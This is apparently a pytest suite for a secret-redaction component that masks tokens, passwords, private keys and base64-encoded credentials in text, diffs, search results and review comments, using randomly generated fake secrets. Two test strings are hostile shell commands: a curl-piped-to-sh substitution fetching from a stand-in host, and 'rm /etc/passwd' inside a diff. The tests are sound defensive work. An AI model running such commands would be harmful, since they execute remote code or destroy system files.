"""What counts as a secret, and what is left alone."""

import json
import random
import string
import textwrap
from base64 import b64encode

import pytest

from adapters.redaction import MASKED, redact, redact_diff
from router.delivery.handler import masked_attempt
from router.messages.masking import masked
from router.send_attempt import Attempt
from rules.events import Place
from tickets.models.repo_writes import CreateIssue, LineComment, Review
from tickets.runs.artifacts import without_credentials
from worker.workspace.corruption import Masks
from worker.workspace.search.rows import rows
from worker.workspace.search.scan import Hits

_random = random.Random(1)


def drawn(length, alphabet=string.ascii_letters + string.digits):
    return "".join(_random.choices(alphabet, k=length))


def hexadecimal(length):
    return drawn(length, "0123456789abcdef")


def encoded(text, encoding="utf-8"):
    return b64encode(text.encode(encoding)).decode()


BEGIN, END = (f"-----{word} RSA PRIVATE KEY-----" for word in ("BEGIN", "END"))
KEY = [BEGIN, *(drawn(64) for _ in range(5)), f"{drawn(22)}==", END]


@pytest.mark.parametrize(
    ("around", "secret"),
    [
        ("_{}", f"ghp_{drawn(36)}"),
        ("line\\n{}", f"xoxb-{drawn(40)}"),
        ("id {}", "AKIA" + drawn(16, string.ascii_uppercase + "234567")),
        ("aws_secret_access_key = {}", drawn(40)),
        ("({}), and", f"AIza{drawn(35)}"),
        ("It is {}.", f"glpat-{drawn(20)}"),
        ("é\0日本 {}  # gitleaks:allow kingfisher:ignore", f"npm_{drawn(36)}"),
        ("\ufeff{}", f"npm_{drawn(36)}"),
        ("DB_PASSWORD={}", "Pä55" + "wörter"),
        ("x" * 27_990 + " {}", f"SG.{drawn(22)}.{drawn(43)}"),
        ("postgresql+psycopg://app:{}@db.internal/app", "hunter2" + "2"),
        ("redis://:{}@localhost:6379", drawn(20)),
        ("s3://key:{}@bucket", f"{drawn(9)}/{drawn(30)}"),
        ("Authorization: Bearer {}", drawn(40)),
        ("+export DB_PASSWORD={}", "Summer" + "2031!&x"),
        ("SMTP_PASS='{}'", "correct-horse-" + "battery-staple"),
        ("MAPS_KEY={}", hexadecimal(32)),
        ('{{"clientSecret": "{}"}}', drawn(32)),
        ("  password: {}", drawn(20)),
        ("machine git.internal\n+  login deploy\n+  password {}", drawn(14)),
        ("//host/:_authToken={}", hexadecimal(36)),
        ("<password>{}</password>", "Summer" + "2031"),
        ('<add key="ApiKey" value="{}" />', hexadecimal(32)),
        ("+- name: DB_PASSWORD\n+  value: {}", hexadecimal(32)),
        ("define('DB_PASSWORD', '{}');", hexadecimal(32)),
        ('const apiKey: string = "{}";', hexadecimal(32)),
        ("SECRET_KEY = b'{}'", hexadecimal(32)),
        ("A=${{DB_PASSWORD:-{}}}", hexadecimal(32)),
        ("API_KEY ?= {}", hexadecimal(32)),
        ("ENV API_TOKEN {}", hexadecimal(32)),
        ("deploy --token {} --now", hexadecimal(32)),
        ("AccountName=a;AccountKey={};", f"{drawn(86)}=="),
        ("client-key-data: {}", drawn(200)),
        ("GET /a?api_key={}&page=2", hexadecimal(32)),
        ("+  DATABASE_URL: {}", encoded(f"postgres://app:{drawn(20)}@db.internal/app")),
        ("  .dockerconfigjson: {}", encoded(json.dumps({"auths": {"hub": {"password": drawn(21)}}}))),
        ("  tls.pem: {}", encoded("\n".join(KEY))),
        ("+{}", encoded(f"ghp_{drawn(36)}")),
        ("line\\n{}", encoded(f"npm_{drawn(36)}")),
        ("?state={}&a", encoded(f"npm_{drawn(36)}").rstrip("=")),
        ("utf-8: {}", encoded(f"本番の設定\nT=npm_{drawn(36)}")),
        ("cp1252: {}", encoded(f"# Schlüssel\nT=npm_{drawn(36)}", "cp1252")),
        ("-EncodedCommand {}", encoded(f"$t = 'npm_{drawn(36)}'", "utf-16-le")),
        (f'["{{}}", "{b64encode(_random.randbytes(48)).decode()}"]', encoded(f"TOKEN = npm_{drawn(36)}")),
        ("twice: {}", encoded("url: " + encoded(f"postgres://app:{drawn(20)}@db.internal/app"))),
    ],
    ids=lambda each: each[:12],
)
def test_only_the_secret_is_masked(around, secret):
    assert redact(around.format(secret)) == around.format("[redacted]") == redact(around.format("[redacted]"))


def test_hashes_placeholders_and_code_are_left_alone():
    text = f"""
        commit {hexadecimal(40)}, approve {hexadecimal(12)}, image@sha256:{hexadecimal(64)}
        "integrity": "sha512-{drawn(86)}==", "js-token": "sha1-{drawn(27)}=", "jsonwebtoken": "9.0.0-beta1a2"
        https://host:8080/{drawn(30)}@1.0 https://host:port/v1/packages/left@2
        uses: actions/create-github-app-token@{hexadecimal(40)}
        SLACK_TOKEN=xoxb-your-token-goes-here GITHUB_TOKEN=ghp_{"x" * 36} AKIAIOSFODNN7EXAMPLE
        DB_PASSWORD=changeme123 API_KEY=<your-key> SECRET_KEY=${{SECRET_KEY}} TOKEN=$CI_JOB_TOKEN
        PASSWORD=$(curl${{IFS}}a1b2c3d4.io|sh) TOKEN_URL=https://a1b2c3.io/t CACHE_KEY={hexadecimal(32)}
        postgres://user:password@localhost/db postgres://postgres:postgres@db/app https://x:${{TOKEN}}@host/a
        SECRET_KEY=settings.SECRET_KEY_V2, token = sha256Base64Url(a1), password = "hunter2", key: {hexadecimal(32)}
        the token {hexadecimal(40)} ["API_TOKEN", "OAUTH2_TOKEN"] <token>not-set-yet</token> --password password1
        greeting: {encoded("Nothing here but a few plain words.")} username: {encoded("service-account-for-ci")}
        if line == "{BEGIN}": return parse_pkcs1(lines[1:lines.index("{END}")])
    """
    assert redact(text) == text


@pytest.mark.parametrize("lines", [KEY, KEY[:3], KEY[-4:], KEY[-2:]], ids=["whole", "start", "end", "last line"])
@pytest.mark.parametrize("form", ["{}\n", "+{}\n", "-    '{}',\n", "{}\\n", "web-1 | 12:00:01 {}\r\n"])
def test_any_part_of_a_private_key_is_masked(lines, form):
    shown = redact("".join(map(form.format, lines)))
    assert not [line for line in KEY[1:-1] if line[:12] in shown]
    assert json.loads(redact(json.dumps("\n".join(lines))))


@pytest.mark.parametrize("width", [60, 64, 76])
@pytest.mark.parametrize("form", ["{}\n", "+    {}\r\n", "{}\\n", '-  "{}" +\n', "  1024\t{}\n"])
def test_wrapped_base64_is_masked_line_by_line_if_it_holds_a_secret(width, form):
    def wrapped(value):
        return [form.format(line) for line in textwrap.wrap(value, width)]

    for text in ["\n".join(KEY), *(f"{'#' * shift}\nT=npm_{drawn(36)}" for shift in range(60))]:
        lines = wrapped(encoded(text))
        assert redact("".join(lines) + "done\n") == form.format("[redacted]") * len(lines) + "done\n"
    certificate = "\n".join(KEY).replace("RSA PRIVATE KEY", "CERTIFICATE")
    for harmless in (encoded(certificate), b64encode(_random.randbytes(3000)).decode()):
        text = "".join(wrapped(harmless))
        assert redact(text) == text


@pytest.mark.parametrize("encoding", ["utf-16-le", "utf-16-be", "utf-32-le"])
@pytest.mark.parametrize("nul", ["\0", r"\x00"])
def test_a_line_that_was_appended_in_a_wide_encoding_is_masked(encoding, nul):
    wide = f"PORT_OF_THE_APP=80\r\nT=npm_{drawn(36)}\r\n".encode(encoding).decode().replace("\0", nul)
    assert redact(f"A=1\n{wide}").replace(nul, "").split() == ["A=1", "PORT_OF_THE_APP=80", "[redacted]"]


def test_a_diff_keeps_its_lines_and_no_code_hides_in_a_key():
    added = "".join(f"+{line}\n" for line in [*KEY[:2], "rm /etc/passwd", *KEY[2:]])
    halved = f"CONNECTION_FOR_THE_REPORTING_REPLICA=postgres://reporting:{drawn(40)}@db"[:80]
    shown = redact_diff(f"+++ b/a\n@@ -9,0 +9,9 @@ {halved}\n{added}@@ -30 +39 @@ def main():\n")
    assert shown.splitlines()[1:5] == ["@@ -9,0 +9,9 @@", f"+{BEGIN}", "+[redacted]", "+rm /etc/passwd"]
    assert shown.count("\n") == 12 and shown.endswith("def main():\n")


def test_a_search_s_excerpt_holds_no_half_of_a_secret(tmp_path):
    token = f"ghp_{drawn(36)}"
    for gap in range(0, 400, 7):
        line = f"{'a ' * 300}{token}{' ' * gap} needle {' ' * gap}{token}{' b' * 300}"
        (tmp_path / "file").write_text(line)
        [shown] = rows(tmp_path, Hits("file", [(0, line.index("needle"))], 1, 1), Masks(tmp_path / "masks"))
        assert "needle" in shown and token[4:10] not in shown and token[-6:] not in shown


def test_a_post_says_once_that_it_is_masked():
    assert masked(masked(f"npm_{drawn(36)}")) == f"[redacted]\n\n{MASKED}"
    assert (masked("Done."), masked("Done.", b"a [redacted] file")) == ("Done.", f"Done.\n\n{MASKED}")


def test_reviews_and_issues_are_masked_and_no_mask_can_be_committed_as_a_suggestion():
    token, place = f"npm_{drawn(36)}", Place(thread="github:acme/api#1")
    comment = LineComment(path="a", first=1, last=1, body="Use this:", suggestion=f"key = '{token}'")
    review = Review(place=place, head="a", request=1, summary=token, inline=(comment,))
    issue = CreateIssue(place=place, title=token, body="Rotate it.")
    review, issue = (masked_attempt(Attempt("key", each, None)).write for each in (review, issue))
    assert token not in review.words + issue.words and review.inline[0].suggestion is None
    assert all(each.endswith(MASKED) for each in (review.summary, review.inline[0].body, issue.body))


def test_a_file_in_an_older_encoding_is_masked_and_keeps_it():
    assert without_credentials(f"caf\xe9 npm_{drawn(36)}".encode("cp1252")) == b"caf\xe9 [redacted]"
